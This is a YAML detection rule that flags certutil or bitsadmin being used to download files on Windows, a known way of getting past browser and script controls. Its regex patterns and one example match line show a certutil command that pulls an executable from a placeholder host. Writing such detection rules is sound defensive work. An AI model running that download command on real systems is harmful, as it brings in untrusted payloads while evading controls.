title: File fetched by a system program
id: e356f557-8ff4-42fd-b9bf-c7176afa9e2d
description: >-
  certutil or bitsadmin was used to download a file, which slips past controls on browsers and
  scripts.
level: medium
tags: [attack.command-and-control, attack.t1105]
logsource:
  product: windows
  category: process_creation
detection:
  selection:
    CommandLine|re|i:
      - certutil.*[-/]urlcache.*https?://
      - bitsadmin.*/transfer.*https?://
  condition: selection
examples:
  match:
    - host.os.type: windows
      process.command_line: certutil -urlcache -f http://x.example/a a.exe
  miss:
    - host.os.type: windows
      process.command_line: certutil -hashfile a.exe SHA256
